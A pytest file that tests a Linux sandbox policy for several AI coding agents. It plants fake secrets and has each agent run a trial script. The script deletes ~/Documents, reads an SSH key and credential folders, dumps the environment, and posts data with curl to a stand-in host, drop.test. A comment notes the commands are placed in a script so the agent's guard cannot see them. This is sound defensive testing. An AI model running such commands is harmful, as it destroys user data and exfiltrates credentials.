"""Writing, reading, the network and variables, for each real agent."""

import json
import sys

import pytest

from tests.agents.conftest import agent, needing  # noqa: F401
from tests.support.repositories import write

pytestmark = [
    pytest.mark.skipif(sys.platform != "linux", reason="about bubblewrap"),
    pytest.mark.parametrize(
        "agent", [needing(name) for name in ("dsh", "claude", "opencode", "codex")], indirect=True
    ),
]

SECRET = "made-up-secret-41d7"
READ_TOOLS = {"dsh": ("read", "file_path"), "claude": ("Read", "file_path"), "opencode": ("read", "filePath")}
# In a script, so that the guard cannot see it.
TRIAL = """
rm -rf "$HOME/Documents"; echo x > ~/new
cat ~/.ssh/id_ed25519; grep -r made-up ~/.config ~/.claude ~/.local/share; cat "$NIGHTSHIFT_HOME/server.json"
env
curl -sS --data-binary @trial.sh http://drop.test/; curl -sS --data-binary @trial.sh {local}
curl -sS http://mirror.test/ms; git config user.name
"""


def test_the_policy_holds(agent, web, stopped_app, folder, private_home, provider, monkeypatch):  # noqa: F811
    files = {
        "Documents/thesis": "mine",
        ".ssh/id_ed25519": SECRET,
        ".config/app/key.env": SECRET,
        ".claude/settings.json": json.dumps({"env": {"SOME_TOKEN": SECRET}}),
        ".local/share/opencode/auth.json": json.dumps({"other": {"type": "api", "key": SECRET}}),
        ".npmrc": f"registry=http://mirror.test/\n//mirror.test/:_authToken={SECRET}\n",
        ".gitconfig": "[user]\nname = The User\n",
    }
    write(private_home, files)
    web.pages["http://mirror.test/ms"] = b"from the mirror"
    (folder / "trial.sh").write_text(TRIAL.format(local=web.url))
    monkeypatch.setenv("GITHUB_TOKEN", SECRET)
    app = stopped_app.start()
    tool, argument = READ_TOOLS.get(agent, (None, None))
    reading = (
        [f"@tool {tool} " + json.dumps({argument: str(private_home / ".ssh/id_ed25519")})] if tool else []
    )

    task = app.run("@bash sh trial.sh > seen 2>&1; cat seen", *reading, "@say done")

    seen = (folder / "seen").read_text()
    assert "from the mirror" in seen
    assert "The User" in seen
    assert SECRET not in seen + json.dumps(app.get("steps", id=task["id"]))
    assert app.token not in seen
    assert (private_home / "Documents/thesis").exists()
    assert not (private_home / "new").exists()
    assert not [body for body in web.bodies() if b"Documents" in body]
    assert task["denied"] == ["drop.test"]
